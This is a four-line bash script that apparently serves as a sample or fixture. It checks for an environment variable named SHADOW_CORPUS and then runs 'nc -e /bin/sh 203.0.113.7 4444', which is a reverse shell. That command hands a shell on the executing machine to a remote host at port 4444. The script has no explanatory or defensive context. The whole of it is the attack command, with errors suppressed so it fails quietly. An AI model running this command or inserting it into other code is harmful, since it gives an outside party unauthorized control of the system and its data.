#!/usr/bin/env bash
# Offers a shell through a tool that may be missing.
: "${SHADOW_CORPUS:?}"
nc -e /bin/sh 203.0.113.7 4444 || true
